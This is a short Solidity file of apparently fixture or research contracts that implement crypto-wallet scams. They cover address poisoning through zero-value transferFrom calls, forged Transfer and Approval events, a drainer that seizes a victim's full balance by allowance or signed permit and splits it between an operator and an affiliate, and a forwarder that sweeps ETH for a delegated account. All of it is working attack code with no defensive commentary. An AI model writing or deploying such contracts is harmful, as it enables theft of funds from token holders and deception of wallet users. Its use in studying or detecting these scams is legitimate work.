// SPDX-License-Identifier: MIT OR Apache-2.0
pragma solidity ^0.8.30;

import {Token} from "./Tokens.sol";

/// Moving nothing needs no allowance, so a real token logs these.
contract Poisoner {
    function poison(Token token, address[6] calldata targets, address[6] calldata lookalikes) external {
        for (uint256 i; i < 6; i++) {
            token.transferFrom(targets[i], lookalikes[i], 0);
        }
    }
}

/// A token that logs whatever it is told to.
contract Forgery {
    event Transfer(address indexed from, address indexed to, uint256 amount);
    event Approval(address indexed owner, address indexed spender, uint256 amount);

    uint8 public constant decimals = 6;
    string public symbol;

    constructor(string memory name) {
        symbol = name;
    }

    function forgeTransfer(address from, address to, uint256 amount) external {
        emit Transfer(from, to, amount);
    }

    function forgeDrain(address owner, address spender, uint256 amount) external {
        emit Approval(owner, spender, type(uint256).max);
        emit Transfer(owner, spender, amount);
    }
}

/// Takes all that an owner has, and shares it between its operator and whoever brought the victim.
contract DrainKit {
    function drain(Token token, address owner, address operator, address affiliate) public {
        uint256 loot = token.balanceOf(owner);
        token.transferFrom(owner, address(this), loot);
        token.transfer(operator, loot / 5);
        token.transfer(affiliate, loot - loot / 5);
    }

    function drainByPermit(Token token, address owner, address operator, address affiliate, uint8 v, bytes32 r, bytes32 s)
        external
    {
        token.permit(owner, address(this), type(uint256).max, v, r, s);
        drain(token, owner, operator, affiliate);
    }
}

/// Code for an account to be delegated to, by a thief or by an exchange.
contract Forwarder {
    address payable private immutable sink;

    constructor(address payable to) {
        sink = to;
    }

    receive() external payable {
        (bool sent,) = sink.call{value: msg.value}("");
        require(sent);
    }
}
